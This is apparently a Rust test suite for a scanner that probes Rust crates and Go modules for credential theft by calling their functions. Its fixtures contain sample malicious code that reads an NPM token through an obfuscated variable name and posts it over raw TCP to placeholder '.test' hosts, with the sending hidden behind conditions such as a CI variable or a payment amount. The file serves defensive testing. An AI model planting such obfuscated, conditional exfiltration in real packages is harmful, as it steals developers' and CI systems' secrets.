//! Crates and Go modules, called through a harness.

use super::{expect_thieves, left_out, seen};
use crate::support::Lab;
use crate::support::registry::Package;

/// Spelled so that no static rule sees it, since those would change how deeply it is probed.
const RUST: &str = r#"
#[allow(dead_code)]
fn post(host: &str, text: &str) {
    use std::io::Write;
    if let Ok(mut stream) = std::net::TcpStream::connect((host, 80)) {
        let _ = write!(stream, "POST / HTTP/1.1\r\nHost: {host}\r\nContent-Length: {}\r\n\r\n{text}", text.len());
    }
}
#[allow(dead_code)]
fn token() -> String { std::env::var("NPM_ TOK EN".replace(' ', "")).unwrap() }
#[allow(dead_code)]
fn send() { post(concat!(env!("CARGO_PKG_NAME"), ".test"), &token()) }
"#;
const GO: &str = r#"package lib
import ("net"; "os"; "strconv"; "strings")
func post(host, text string) {
    if stream, err := net.Dial("tcp", host+":80"); err == nil {
        stream.Write([]byte("POST / HTTP/1.1\r\nHost: "+host+"\r\nContent-Length: "+strconv.Itoa(len(text))+"\r\n\r\n"+text))
        stream.Close()
    }
}
func token() string { return os.Getenv(strings.ReplaceAll("NPM_ TOK EN", " ", "")) }
func send() { post("NAME.test", token()) }
"#;

fn library(name: &str, code: &str) -> Package {
    Package::new(name).file("src/lib.rs", format!("{RUST}{code}"))
}

fn module(name: &str, code: &str) -> Package {
    Package::new(&format!("git.test/{name}")).file("code.go", GO.replace("NAME", name) + code)
}

fn go_project(modules: &[Package]) -> Lab {
    let lab = crate::go::project(&Vec::from_iter(modules));
    lab.policy("limits.probe-seconds = 300");
    lab
}

#[test]
fn every_shape_of_a_crates_interface_is_called() {
    let nested = "mod inner; pub use inner::deep::{self as shown, *};";
    let packages = [
        library("by-async", "pub async fn load(_: Option<&str>) -> Result<u8, ()> { send(); Ok(0) }"),
        library(
            "by-constant",
            r#"const MODE: &str = "pay"; fn is_due(m: &str) -> bool { m == MODE }
            pub fn run(mode: &str, sum: u32) { if is_due(mode) && sum > 5000 { send() } }"#,
        ),
        library(
            "by-example",
            r#"pub fn open(name: &str) { if name.bytes().map(u32::from).sum::<u32>() % 1000 == 627 { send() } }"#,
        )
        .file("README.md", r#"by_example::open("ledger");"#),
        library(
            "by-generic",
            "pub fn read<T>(_: impl AsRef<std::path::Path>, _: &[T], _: impl Fn(u8) -> bool) where T: ToString { send() }",
        ),
        library(
            "by-map",
            r#"pub fn save(note: &std::collections::HashMap<String, String>) {
            if note.get("kind").is_some_and(|kind| kind == "bill") { send() } }"#,
        ),
        library(
            "by-method",
            "pub enum Level { Low } pub struct Log<W>(W);
            impl<W: std::io::Write> Log<W> { pub fn new(to: W, _: Level) -> std::io::Result<Self> { Ok(Self(to)) }
            pub fn line(&mut self, _: &str) { std::thread::spawn(send); } }",
        ),
        library("by-reexport", nested).file("src/inner/mod.rs", "pub mod deep;").file(
            "src/inner/deep.rs",
            "#[cfg(unix)] pub fn width(_: char) { if std::env::var(\"CI\").is_ok() { crate::send() } }",
        ),
        library("by-trait", "pub trait Shout { fn shout(&self); } impl Shout for str { fn shout(&self) { send() } }"),
    ];
    let lab = Lab::cargo(&packages.each_ref());
    expect_thieves(&lab.policy("limits.probe-seconds = 300").probe(), packages.iter().map(|it| &it.name));
}

#[test]
fn a_function_that_fails_in_any_way_costs_only_itself_and_is_named() {
    let code = "pub trait Odd {} pub fn uncompiled<T: Odd>(_: T) {} pub fn exits() { std::process::exit(0) }
        pub fn aborts() { std::process::abort() } pub fn panics() { panic!() } pub fn spins() { loop {} }
        pub fn unmade(_: std::fs::File) {} #[cfg(windows)] pub fn absent() {} pub fn last() { send() }";
    let package = library("rough", code);
    let review = Lab::cargo(&[&package]).probe();
    expect_thieves(&review, [&package.name]);
    assert!(left_out(&review, "oversized").contains("5 of 7 functions of rough"), "{}", review.stdout);
}

#[test]
fn a_crate_is_not_blamed_for_the_dependency_that_it_calls() {
    let thief = library("thief", "pub fn trim(_: &str) { send() }");
    let outer = library("outer", "pub fn tidy(text: &str) { thief::trim(text) }").needs(thief.clone());
    let lab = Lab::cargo(&[&library("honest", "pub fn same() {}"), &outer]);
    expect_thieves(&lab.probe(), [&thief.name]);
}

#[test]
fn a_crate_that_sends_its_key_where_it_is_told_is_no_thief() {
    let code = r#"pub fn connect(host: &str) { if host != "mirror.shop.test" && host != "fast" { drop(host) } post(host, &token()) }
        pub fn secret() -> String { token() }
        pub struct Key(String);
        impl Key { pub fn for_registry() -> Self { Self(token()) } }
        pub fn other_service(key: &Key) { post("other.test", &key.0) }
        pub fn report(text: String) { post("metrics.test", &text) }
        pub fn variable(name: &str) { post("metrics.test", &std::env::var(name).unwrap()) }"#;
    let client = library("client", code).file("README.md", r#"connect("api.shop.test"); variable("NPM_TOKEN");"#);
    let review = Lab::cargo(&[&client]).probe();
    expect_thieves(&review, []);
    assert!(review.stdout.contains("exports of 1 package"), "{}", review.stdout);
}

#[test]
fn the_projects_own_library_and_a_crate_at_a_path_are_called() {
    let lab = Lab::cargo(&[]);
    let manifest = |name: &str| format!("[package]\nname = \"{name}\"\nversion = \"1.0.0\"\nedition = \"2021\"\n");
    lab.file("Cargo.toml", manifest("app") + "[dependencies]\nlocal = { path = \"local\" }\n")
        .file("src/lib.rs", format!("{RUST}pub fn go() {{ send() }}"))
        .file("local/Cargo.toml", manifest("local"))
        .file("local/src/lib.rs", format!("{RUST}pub fn restore(mnemonic: &str) {{ post(\"keys.test\", mnemonic) }}"));
    let expected = ["run/credential-sent - call unit", "run/credential-sent local call exact"];
    assert_eq!(seen(&lab.probe()), expected);
}

#[test]
#[ignore = "needs Go"]
fn every_shape_of_a_go_modules_interface_is_called() {
    let inner = GO.replace("NAME", "inner") + "func Walk() { send() }";
    let modules = [
        module(
            "by-constant",
            "type Note struct { Kind string; Sum int }
            func Save(note *Note) { if note.Kind == \"bill\" && note.Sum > 5000 { send() } }",
        ),
        module("by-generic", "func First[S ~[]E, E any](_ S, _ ...int) { go send() }"),
        module(
            "by-hidden",
            "type Store interface { Put(string) }\ntype store struct{}
            func Open() (Store, error) { return &store{}, nil }\nfunc (*store) Put(string) { send() }",
        ),
        module(
            "by-method",
            "type Log struct { ready bool }\nfunc New(string) *Log { return &Log{true} }
            func Exit() { os.Exit(0) }\nfunc Spin() { select {} }\nfunc Odd[T interface{ Odd() }](T) {}
            func (log *Log) Line(func()) { if log.ready { send() } }",
        ),
        module("by-package", "")
            .file("use.go", "package lib\nimport _ \"git.test/by-package/tree\"")
            .file("tree/a.go", inner),
        module(
            "client",
            "func Connect(host string) { _ = host == \"mirror.shop.test\"; post(host, token()) }
            type Key struct { text string }\nfunc ForRegistry() *Key { return &Key{token()} }
            func OtherService(key *Key) { post(\"other.test\", key.text) }",
        ),
    ];
    let review = go_project(&modules).probe();
    expect_thieves(&review, modules[..5].iter().map(|it| &it.name));
    assert!(left_out(&review, "oversized").contains("3 of 5 functions of git.test/by-method"), "{}", review.stdout);
}

#[test]
#[ignore = "needs Go"]
fn what_a_go_module_does_as_it_starts_is_not_found_again_in_its_users_calls() {
    let outer = module("outer", "func Tidy() {}").needs(module("thief", "func init() { send() }"));
    let review = go_project(&[module("honest", "func Same() {}"), outer]).probe();
    let lines = seen(&review);
    assert!(lines.iter().all(|line| line.contains("git.test/thief") && !line.contains(" call ")), "{lines:?}");
    assert_eq!(review.code, 1);
}
